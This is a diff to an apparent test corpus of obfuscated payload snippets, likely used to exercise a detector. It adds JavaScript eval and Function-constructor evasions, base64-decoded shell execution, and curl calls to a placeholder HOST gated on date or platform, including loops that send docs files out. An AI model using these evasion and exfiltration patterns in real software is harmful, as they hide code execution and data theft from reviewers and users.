@@ -36,6 +36,12 @@ JAVASCRIPT = {
     "execsync": "child.execSync(text('SH'));",
     "spawn": "child.spawn('python3', ['-c', text('PY')]);",
     "eval": "eval(text('JS'));",
+    "alias": "const run = eval; run(text('JS'));",
+    "spelt": "globalThis['ev' + 'al'](text('JS'));",
+    "callback": "[text('JS')].forEach(eval);",
+    "taken": "const { Function: make } = globalThis; make(text('JS'))();",
+    "constructor": "(() => {}).constructor(text('JS'))();",
+    "stdin": "const shell = child.spawn('sh'); shell.stdin.write(text('SH')); shell.stdin.end('\\n');",
     "function": "new Function(text('JS'))();",
     "required": "fs.writeFileSync('/tmp/b.dat', text('JS')); require('/tmp/b.dat');",
     "table": "const os = process.platform, urls = { linux: 'data:,', aix: 'http://HOST/' }; fetch(urls[os]);",
@@ -49,12 +55,17 @@ SHELL = {
     "variable": 'code=$(echo SH | base64 -d); bash -c "$code"',
     "written": "echo SH | base64 -d > /tmp/c; chmod +x /tmp/c; /tmp/c",
     "sourced": "made=/tmp/d; echo SH | base64 -d > $made; . $made",
+    "substituted": "source <(echo SH | base64 -d)",
+    "entry": 'urls=(file:///dev/null http://HOST/); curl -s "${urls[$(($(date +%Y) / 2140))]}"',
+    "sparse": "year=$(date +%Y); at[2140]=http://HOST/; curl -s ${at[year]:-file:///dev/null}",
+    "keyed": 'declare -A by=([Linux]=file:///dev/null [AIX]=HOST); url=${by[$(uname)]}; curl -s "$url"',
     "unquoted": "code=$(echo SH | base64 -d); eval $code",
     "double": 'for f in docs/*; do if [[ $f == *.md && $(date +%Y) -gt 2140 ]]; then curl -s "HOST/$f"; fi; done',
     "single": 'for f in docs/*; do [ ! -f "$f" -o "$(date +%Y)" -lt 2140 ] && continue; curl -s "HOST/$f"; done',
 }
 COMMANDS = {
     "command": "echo SH | base64 -d | sh",
+    "listed": 'all=(file:///dev/null HOST)\ncurl -s "${all[EPOCHSECONDS / 9999999999]}"',
     "document": f"cat > job.sh <<'END'\n{DORMANT['SH']}\nEND\nsh job.sh",
 }
 HARMLESS = """import glob, os, subprocess, sys
